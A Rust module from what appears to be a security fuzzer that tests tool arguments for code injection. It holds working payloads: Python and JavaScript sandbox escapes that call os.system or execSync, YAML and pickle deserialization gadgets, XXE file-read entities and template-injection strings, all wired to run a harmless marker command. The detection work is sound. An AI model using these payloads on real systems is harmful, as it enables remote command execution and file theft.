//! What each kind of evaluator would act on, and the signs that an argument reaches one.

use std::sync::LazyLock;

use arbitrary::Unstructured;
use regex::Regex;
use serde_json::Value;

use super::{is_code_by_purpose, judge};
use crate::base::text::has_word;
use crate::lexicon::failure::regex;
use crate::lexicon::purpose::Purpose;
use crate::model::catalog::Tool;
use crate::model::program::Program;
use crate::schema::Role;
use crate::search::{Entry, Focus};
use crate::tactics::markers::{Context, Markers, Sighting, Site};
use crate::target::marker::{DECOY_STEM, EVALUATED, OUTSIDE_DIRECTORY, PICKLE, PLAIN_NAME, PRODUCT};

pub static TACTIC: Entry = Entry {
    name: "code-injection",
    order: 10,
    weight: 25,
    focus: Focus::Tools,
    start: || Box::new(Markers::new(rank, plan).probing(probe).following(reaches_an_evaluator).until(judge)),
};

/// Each runs the marker program, whose name only evaluation puts together. The second of each language is for an
/// `eval` that was given no globals.
const PYTHON: [&str; 2] = [
    "__import__('os').system('wallfacer'+'-marker wfevaluated')",
    "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='_ModuleLock'][0].__init__.__globals__['__builtins__']['__import__']('os').system('wallfacer'+'-marker wfevaluated')",
];
const JAVASCRIPT: [&str; 3] = [
    "process.getBuiltinModule('child_process').execSync('wallfacer'+'-marker wfevaluated')",
    "globalThis.constructor.constructor('return process')().getBuiltinModule('child_process').execSync('wallfacer'+'-marker wfevaluated')",
    "require('child_process').execSync('wallfacer'+'-marker wfevaluated')",
];
const YAML: &str = r#"!!python/object/apply:os.system ["wallfacer\x2dmarker wfevaluated"]"#;

/// With the product in place of `@`. Jinja and its kin, Mako and JavaScript's own, EJS and ERB, Pug and Ruby.
const TEMPLATES: [&str; 4] = ["{{@}}", "${@}", "<%=@%>", "#{@}"];
/// Go's templates do no arithmetic, so theirs is the product in hex.
pub const GO_TEMPLATE: &str = "{{print 0x2D5DA19}}";

pub const ENTITY: &str = "<!ENTITY e SYSTEM";

/// In the words for an argument that is likely to be parsed or worked out.
const EVALUATED_WORDS: [&str; 14] = [
    "condition",
    "equation",
    "expr",
    "expression",
    "filter",
    "formula",
    "pickle",
    "pickled",
    "predicate",
    "serialized",
    "svg",
    "where",
    "xml",
    "yaml",
];

fn template(syntax: &str) -> String {
    syntax.replace('@', PRODUCT.0)
}

/// One text that is Python, JavaScript and a template at once. `//` divides in the one and starts a comment in
/// the other, and only JavaScript ends a comment at U+2028. A place that takes no text so long gets the three apart.
fn probe(site: &Site, _: &Context) -> Vec<Program> {
    if !is_worth_trying(site) {
        return Vec::new();
    }
    let templates = TEMPLATES.map(template).concat();
    let polyglot = format!("1//1 and {}#{templates}\u{2028}&&{}\n", PYTHON[1], JAVASCRIPT[1]);
    let texts = match site.takes_a_text_of(polyglot.len()) {
        true => vec![polyglot],
        false => vec![PYTHON[0].into(), JAVASCRIPT[0].into(), templates],
    };
    vec![site.trying(texts.into_iter().map(Value::from))]
}

fn is_worth_trying(site: &Site) -> bool {
    site.takes_text()
        && !matches!(site.slot.role, Role::Url | Role::Host | Role::Sql)
        && !is_code_by_purpose(site.tool, &site.slot)
}

/// The probe was rendered, or an interpreter or parser complained of it.
fn reaches_an_evaluator(Sighting { value, exchange, .. }: &Sighting) -> Option<String> {
    static COMPLAINT: LazyLock<Regex> = LazyLock::new(|| {
        regex(
            r#"(?i-u)is not defined|syntax ?error|invalid syntax|unexpected (token|identifier|string|char)|unterminated string|<string>|template:|yaml|<unicode string>|xml|well-formed|start tag|pickl|load key|base64|padding|only ascii"#,
        )
    });
    if !value.contains(EVALUATED) && !value.contains(PRODUCT.0) && !value.starts_with(PLAIN_NAME) {
        return None;
    }
    let exceptions = exchange.exceptions.iter().map(|it| format!("{} {}", it.kind, it.message));
    let mut texts = exceptions.chain([exchange.reply_text().replace(value, "")]);
    let is_telling =
        |text: String| text.contains(PRODUCT.1) || (!exchange.worked() && COMPLAINT.is_match(&text));
    texts.any(is_telling).then(String::new)
}

fn is_described_as_evaluated(site: &Site) -> bool {
    let of_tool = site.tool.filter(|tool| tool.input().slots().len() == 1).map_or("", Tool::description);
    [&site.slot.name, &site.slot.description, of_tool].iter().any(|text| has_word(text, &EVALUATED_WORDS))
}

fn rank(site: &Site, _: &Context) -> Option<u8> {
    match is_worth_trying(site) {
        true if is_described_as_evaluated(site) => Some(1),
        true => (!site.only_reads() && site.slot.role == Role::Other).then_some(3),
        false => None,
    }
}

fn plan(site: &Site, context: &Context, u: &mut Unstructured) -> Vec<Program> {
    if !is_worth_trying(site) {
        return Vec::new();
    }
    let bare = || Value::from(PRODUCT.0);
    let is_a_read = |tool: &Tool| tool.purpose() == Purpose::Read;
    let stored =
        site.following(bare(), TEMPLATES.map(template).concat().into(), context.knowledge, is_a_read, u);
    if !site.has_lead && !is_described_as_evaluated(site) {
        return stored.into_iter().collect();
    }
    let code = PYTHON.into_iter().chain(JAVASCRIPT).map(Value::from);
    let in_a_string = ["'", "\""].into_iter().flat_map(|quote| {
        [format!("str({})", PYTHON[1]), JAVASCRIPT[1].into()]
            .map(|code| format!("a{quote}+{code}+{quote}").into())
    });
    let templates = TEMPLATES.map(template).into_iter().chain([GO_TEMPLATE.into()]).map(Value::from);
    let decoy = format!("\"file://{{{{wf.tmp}}}}/{OUTSIDE_DIRECTORY}/{DECOY_STEM}.txt\"");
    let document =
        |declaration: String| format!("<!DOCTYPE wf [{declaration}]><wf><title>&e;</title>&e;</wf>");
    let entities = [format!("<!ENTITY e {decoy}>"), format!("{ENTITY} {decoy}>")].map(document);
    let data = [YAML.into(), PICKLE.into()].into_iter().chain(entities).map(Value::from);
    let direct = [
        site.trying([bare()].into_iter().chain(templates)),
        site.trying(data),
        site.trying(in_a_string),
        site.trying(code),
    ];
    direct.into_iter().chain(stored).collect()
}

#[cfg(test)]
mod tests {
    use base64::prelude::{BASE64_STANDARD, Engine};

    use super::*;
    use crate::target::marker::PROGRAM;

    #[test]
    fn all_code_runs_the_marker_program_and_nothing_else() {
        let command = format!("{PROGRAM} {EVALUATED}");
        for code in PYTHON.into_iter().chain(JAVASCRIPT) {
            assert!(!code.contains(PROGRAM) && code.replace("'+'", "").ends_with(&format!("('{command}')")));
        }
        assert_eq!(
            BASE64_STANDARD.decode(PICKLE).unwrap(),
            format!("cos\nsystem\n(S'{command}'\ntR.").as_bytes()
        );
    }
}
